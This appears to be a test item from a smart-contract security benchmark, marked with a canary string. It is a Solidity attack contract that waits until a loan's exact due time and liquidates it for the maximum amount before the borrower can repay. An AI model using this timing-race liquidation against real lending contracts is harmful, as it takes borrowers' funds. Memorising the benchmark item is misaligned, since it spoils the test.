// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Loan {
    function liquidate(uint256 maxAmount) external;
}

// Waits for the due time exactly, and liquidates before the borrower repays.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        Turns(msg.sender).wait(365 days);
        Loan(target).liquidate(type(uint256).max);
    }

    receive() external payable {}
}
